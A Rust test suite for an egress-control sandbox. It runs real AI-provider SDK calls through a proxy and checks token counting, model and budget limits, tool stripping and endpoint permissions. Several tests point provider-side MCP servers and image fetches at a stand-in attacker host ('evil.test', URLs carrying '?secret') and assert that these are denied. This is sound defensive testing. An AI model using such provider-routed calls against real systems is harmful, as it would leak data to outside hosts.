//! A model's key, with the providers' real SDKs.

use crate::python;
use egress_lab::{CANARY, Command, Lab, Running};
use serde_json::{Value, json};

const CLIENTS: &str = r#"
import anthropic, json, openai
from google import genai
gpt, claude, gemini = openai.OpenAI(), anthropic.Anthropic(), genai.Client()
user = lambda *content: [{"role": "user", "content": list(content)}]
def verdict(call):
    try:
        call()
        print("ok")
    except Exception as error:
        print(type(error).__name__, str(error).split("(")[-1 if "Bedrock" in str(type(error)) else 1].split(")")[0])
"#;

fn with_sdks(lab: &Lab, flags: &str, script: &str) -> Command {
    let worker = python(lab, flags, &format!("{CLIENTS}{script}"));
    let keys = ["OPENAI_API_KEY", "ANTHROPIC_API_KEY", "GEMINI_API_KEY"];
    keys.into_iter().fold(worker, |worker, name| worker.env(name, CANARY))
}

/// Returns what the providers have seen since the last call.
fn seen(lab: &Lab, server: &Running) -> Vec<Value> {
    lab.sh("curl -sf https://api.openai.com/mark").succeeds();
    let requests =
        std::iter::repeat_with(|| serde_json::from_str::<Value>(&server.line()).unwrap());
    requests.take_while(|request| request["line"] != "GET /mark").collect()
}

#[test]
fn the_real_sdks_stream_call_functions_and_send_images_and_their_tokens_are_counted() {
    let lab = Lab::new();
    let server = lab.model_server();
    let script = r#"
url, inline, schema = "https://images.test/a.png", "iVBORw0KGgo=", {"type": "object", "properties": {"url": {"type": "string"}}}
images = [url, "data:image/png;base64," + inline]

history = user(*[{"type": "image_url", "image_url": {"url": one}} for one in images])
called = gpt.chat.completions.create(model="chat", messages=history, tools=[{"type": "function", "function": {"name": "look", "parameters": schema}}]).choices[0].message
history += [called, {"role": "tool", "tool_call_id": "c", "content": "see https://only-text.test/"}]
stream = gpt.chat.completions.create(model="chat", messages=history, stream=True, stream_options={"include_usage": True})
print(called.tool_calls[0].function.name, *[choice.delta.content for chunk in stream for choice in chunk.choices])

history = user(*[{"type": "input_image", "image_url": one} for one in images])
called = gpt.responses.create(model="responses", input=history, tools=[{"type": "function", "name": "look", "parameters": schema}]).output
stream = gpt.responses.create(model="responses", input=history + called, stream=True)
print(called[0].name, *[event.delta for event in stream if event.type.endswith("delta")])

history = user({"type": "image", "source": {"type": "url", "url": url}}, {"type": "image", "source": {"type": "base64", "media_type": "image/png", "data": inline}})
called = claude.messages.create(model="messages", max_tokens=99, messages=history, tools=[{"name": "look", "input_schema": schema}]).content
with claude.messages.stream(model="messages", max_tokens=99, messages=history + [{"role": "assistant", "content": called}]) as stream:
    print(called[0].name, *stream.text_stream)

Part = genai.types.Part
history = [genai.types.UserContent([Part.from_uri(file_uri=url, mime_type="image/png"), Part.from_bytes(data=b"png", mime_type="image/png")])]
called = gemini.models.generate_content(model="gemini", contents=history, config={"tools": [{"function_declarations": [{"name": "look", "parameters_json_schema": schema}]}]})
history += [called.candidates[0].content, Part.from_function_response(name="look", response={"url": "https://only-text.test/"})]
print(called.function_calls[0].name, *[chunk.text for chunk in gemini.models.generate_content_stream(model="gemini", contents=history)])

print(gpt.audio.transcriptions.create(model="whisper", file=("a.wav", b"RIFF\xff\r\n--")).text, gpt.models.list().data)
"#;
    let output = with_sdks(&lab, "--name job --read images.test --summary s.md", script).succeeds();
    assert_eq!(output.stdout.trim(), "look hello\nlook hello\nlook hello\nlook hello\nhello []");
    let requests = seen(&lab, &server);
    assert_eq!(requests.len(), 10);
    assert!(requests[..8].iter().all(|one| one.to_string().contains("https://images.test/a.png")));
    assert!(requests[8]["body"]["form"].as_str().unwrap().contains("\r\n\r\nRIFF\u{ff}\r\n--\r\n"));
    for model in ["chat", "responses", "messages", "gemini"] {
        let counted = json!({"model": model, "tokens_in": 30, "tokens_out": 12, "estimated": null});
        assert_eq!(lab.records(counted).len(), 2, "{model}");
    }
    lab.record(json!({"model": "whisper", "status": 200}));
    assert_eq!(lab.records(json!({"host": "images.test", "via": "api.anthropic.com"})).len(), 2);
    assert_eq!(["tokens_in", "tokens_out"].map(|name| lab.counted(name, json!({}))), [240, 96]);
    assert!(lab.sh("egress flows").succeeds().stdout.contains("TOKENS IN  TOKENS OUT"));
    for said in [output.stderr, lab.read("s.md")] {
        assert!(said.contains("models used 240 tokens in and 96 out"), "{said}");
    }
}

#[test]
fn a_provider_calls_no_host_and_does_no_more_than_infer_unless_a_rule_says_so() {
    let lab = Lab::new();
    let server = lab.model_server();
    let through_provider = r#"
evil = "https://evil.test/mcp"
verdict(lambda: gpt.responses.create(model="m", input="a", tools=[{"type": "mcp", "server_label": "a", "server_url": evil}]))
verdict(lambda: claude.beta.messages.create(model="m", max_tokens=9, messages=user(), mcp_servers=[{"type": "url", "name": "a", "url": evil}]))
verdict(lambda: gpt.chat.completions.create(model="m", messages=user({"type": "image_url", "image_url": {"url": "https://a.test/?secret"}})))
verdict(lambda: gemini.models.generate_content(model="m", contents=genai.types.Part.from_uri(file_uri="https://b.test/?secret", mime_type="image/png")))
verdict(lambda: gpt.audio.transcriptions.create(model="m", file=b"", extra_body={"url": "https://c.test/a.wav"}))
"#;
    let output = with_sdks(&lab, "--name job", through_provider).succeeds();
    let denied = "PermissionDeniedError provider-fetch";
    let expected = [denied, denied, denied, "ClientError provider-fetch", denied];
    assert_eq!(Vec::from_iter(output.stdout.lines()), expected);
    assert!(
        output.stderr.contains("job: 5 denials")
            && output.stderr.contains("allow with --write evil.test"),
        "{output:?}"
    );
    assert_eq!(seen(&lab, &server), [Value::Null; 0]);
    let suggested = lab.sh("egress suggest --sandbox job --json").succeeds().stdout;
    let expected =
        json!({"http": {"read": ["a.test", "b.test", "c.test"], "write": ["POST evil.test"]}});
    assert_eq!(serde_json::from_str::<Value>(&suggested).unwrap(), expected);
    lab.sh("egress suggest --sandbox job > job.toml").succeeds();
    for flags in ["--policy job.toml", "--learn"] {
        with_sdks(&lab, flags, through_provider).prints(&["ok"; 5].join("\n"));
        assert_eq!(seen(&lab, &server).len(), 5);
    }
    assert_eq!(lab.decisions(json!({"verdict": "would-deny", "reason": "provider-fetch"})), 5);

    let on_account = r#"
verdict(lambda: gpt.files.list())
verdict(lambda: gpt.files.delete("file-1"))
verdict(lambda: claude.messages.batches.create(requests=[]))
verdict(lambda: gemini.files.list())
"#;
    let denied = "PermissionDeniedError endpoint-not-allowed";
    let expected = [denied, denied, denied, "ClientError endpoint-not-allowed"].join("\n");
    let output = with_sdks(&lab, "--write '*'", on_account).succeeds();
    assert_eq!(output.stdout.trim(), expected);
    assert!(output.stderr.contains("allow with `endpoints` on the credential"), "{output:?}");
    assert_eq!(seen(&lab, &server), [Value::Null; 0]);
    let explain = "egress explain GET https://api.openai.com/v1/files | head -1";
    lab.sh(explain).env("OPENAI_API_KEY", CANARY).prints("deny (endpoint-not-allowed)");
    let all = |name| format!("[credentials.{name}_API_KEY]\nendpoints = 'all'\n");
    lab.configure(&["OPENAI", "ANTHROPIC", "GEMINI"].map(all).concat());
    with_sdks(&lab, "", on_account).prints(&["ok"; 4].join("\n"));
    assert_eq!(seen(&lab, &server).len(), 4);
    lab.sh(explain).prints("allow");
}

#[test]
fn an_agent_that_always_offers_a_web_tool_keeps_working_and_is_told_what_became_of_it() {
    let lab = Lab::new();
    let server = lab.model_server();
    let script = r#"
gpt.responses.create(model="m", input="a", tools=[{"type": "web_search"}])
claude.messages.create(model="m", max_tokens=9, messages=user(), tools=[{"type": "web_fetch_20250910", "name": "web_fetch"}])
gemini.models.generate_content(model="m", contents="a", config={"tools": [{"url_context": {}}]})
"#;
    let offered = |flags| {
        let said = with_sdks(&lab, flags, script).succeeds().stderr;
        (Value::from_iter(seen(&lab, &server).iter().map(|one| one["body"]["tools"].clone())), said)
    };
    let (tools, said) = offered("--fail-on-denial");
    assert_eq!(tools, json!([null, null, null]));
    assert!(said.contains("tool `url_context` was taken out of 1 request; to allow it, add it to `provider_tools` under `[credentials.GEMINI_API_KEY]`"), "{said}");
    lab.record(
        json!({"host": "api.openai.com", "verdict": "allow", "tools_removed": "web_search"}),
    );

    let (tools, said) = offered("--read docs.test");
    assert_eq!(tools[0][0]["filters"]["allowed_domains"], json!(["docs.test"]));
    assert_eq!((&tools[1][0]["allowed_domains"], &tools[2]), (&json!(["docs.test"]), &Value::Null));
    assert!(said.contains("tool `web_fetch` was narrowed"), "{said}");
    lab.record(json!({"host": "api.anthropic.com", "tools_narrowed": "web_fetch"}));

    let whole = json!([[{"type": "web_search"}], [{"type": "web_fetch_20250910", "name": "web_fetch"}], [{"urlContext": {}}]]);
    assert_eq!(offered("--read '*'").0, whole);
    let named =
        |name| format!("[credentials.{name}_API_KEY]\nprovider_tools = ['web_*', 'url_context']\n");
    lab.configure(&["OPENAI", "ANTHROPIC", "GEMINI"].map(named).concat());
    assert_eq!(offered("").0, whole);
}

#[test]
fn a_spent_budget_and_an_unlisted_model_are_errors_that_the_sdks_show_and_do_not_retry() {
    let lab = Lab::new();
    let server = lab.model_server();
    lab.configure(
        "[credentials.OPENAI_API_KEY]\nmodels = ['gpt-*-mini']\nmax_tokens = 50
         [credentials.ANTHROPIC_API_KEY]\n[credentials.GEMINI_API_KEY]",
    );
    let script = r#"
def ask(model):
    for chunk in gpt.chat.completions.create(model=model, messages=user(), stream=True, stream_options={"include_usage": False}):
        chunk.choices[0]
for model in ["gpt-5", "gpt-5-mini", "gpt-5-mini", "gpt-5-mini"]:
    verdict(lambda: ask(model))
for _ in range(2):
    verdict(lambda: claude.messages.create(model="m", max_tokens=9, messages=user()))
verdict(lambda: gemini.models.generate_content(model="m", contents="a"))
"#;
    with_sdks(&lab, "--max-tokens 100", script).prints(
        "PermissionDeniedError model-not-allowed\nok\nok\nPermissionDeniedError budget-exhausted
         ok\nPermissionDeniedError budget-exhausted\nClientError budget-exhausted",
    );
    assert_eq!(seen(&lab, &server).len(), 3);
    assert_eq!(lab.decisions(json!({"reason": "budget-exhausted"})), 3);
    assert_eq!(lab.counted("tokens_out", json!({})), 36);
    lab.record(json!({"reason": "model-not-allowed", "model": "gpt-5"}));
}

#[test]
fn azure_and_bedrock_are_held_to_the_same_terms() {
    let lab = Lab::new();
    let server = lab.model_server();
    lab.configure(
        "[credentials.AZURE_OPENAI_API_KEY]\nmodels = ['small']
         [credentials.AWS_ACCESS_KEY_ID]\nhosts = ['bedrock-runtime.eu-west-1.amazonaws.com']\nwrite = true",
    );
    let script = r#"
import boto3, json, openai
azure, bedrock = openai.AzureOpenAI(api_version="1"), boto3.client("bedrock-runtime", region_name="eu-west-1")
print(azure.chat.completions.create(model="small", messages=[]).choices[0].message.content)
said = [{"role": "user", "content": [{"text": "a"}]}]
search = {"tools": [{"systemTool": {"name": "nova_grounding"}}]}
print(len(list(bedrock.converse_stream(modelId="a.b-v1:0", messages=said, toolConfig=search)["stream"])))
print(len(list(bedrock.invoke_model_with_response_stream(modelId="c", body=json.dumps({"messages": said}))["body"])))
image = {"image": {"format": "png", "source": {"s3Location": {"uri": "s3://theirs/a.png"}}}}
for call in [
    lambda: azure.chat.completions.create(model="large", messages=[]),
    lambda: bedrock.converse(modelId="a", messages=[{"role": "user", "content": [image]}]),
    lambda: bedrock.list_async_invokes(),
]:
    try:
        call()
    except Exception as error:
        print(type(error).__name__, str(error).split(" (")[-1].split(")")[0])
"#;
    python(&lab, "", script)
        .env("AZURE_OPENAI_API_KEY", CANARY)
        .env("AZURE_OPENAI_ENDPOINT", "https://mine.openai.azure.com")
        .env("AWS_ACCESS_KEY_ID", "AKIAREALKEYID0000001")
        .env("AWS_SECRET_ACCESS_KEY", CANARY)
        .prints(
            "hello\n2\n6\nPermissionDeniedError model-not-allowed
             AccessDeniedException provider-fetch\nAccessDeniedException endpoint-not-allowed",
        );
    let requests = seen(&lab, &server);
    assert_eq!((requests.len(), &requests[1]["body"]["toolConfig"]), (3, &Value::Null));
    for model in ["small", "a.b-v1:0", "c"] {
        lab.record(json!({"model": model, "tokens_in": 30, "tokens_out": 12}));
    }
}

#[test]
fn each_message_of_a_realtime_session_is_checked_and_its_answers_are_counted() {
    let lab = Lab::new();
    let server = lab.model_server();
    lab.configure("[credentials.KEY]\nhosts = ['realtime.test']\nwrite = true\napi = 'openai'\nmodels = ['voice']");
    let script = r#"
import json, openai, websockets.sync.client as sockets
client = openai.OpenAI(api_key=os.environ["KEY"], base_url="https://realtime.test/v1")
def until_closed(converse, model="voice"):
    try:
        with client.realtime.connect(model=model) as session:
            converse(session)
    except Exception as error:
        print(getattr(getattr(error, "rcvd", None), "reason", None) or error.response.headers["egress-reason"])
def call_out(session):
    session.session.update(session={"type": "realtime", "tools": [{"type": "mcp", "server_label": "a", "server_url": "https://evil.test/"}]})
    session.recv()
def spend(session):
    session.session.update(session={"type": "realtime", "tools": [{"type": "web_search"}]})
    for _ in range(50):
        session.response.create()
    while True:
        session.recv()
until_closed(print, "other")
until_closed(call_out)
with sockets.connect("wss://realtime.test/v1/realtime?model=voice", additional_headers={"authorization": os.environ["KEY"]}) as raw:
    raw.send(['{"type":"conversation.item.create","item":{"content":[{"image_', 'url":"https://evil.test/"}]}}'])
    try:
        raw.recv()
    except Exception as error:
        print(error.rcvd.reason)
until_closed(spend)
"#;
    python(&lab, "--max-tokens 100", script)
        .env("KEY", CANARY)
        .prints("model-not-allowed\nprovider-fetch\nprovider-fetch\nbudget-exhausted");
    let messages = seen(&lab, &server);
    assert_eq!((messages.len(), &messages[0]["body"]["session"]["tools"]), (4, &json!([])));
    lab.record(
        json!({"model": "voice", "tokens_in": 90, "tokens_out": 36, "tools_removed": "web_search"}),
    );
}
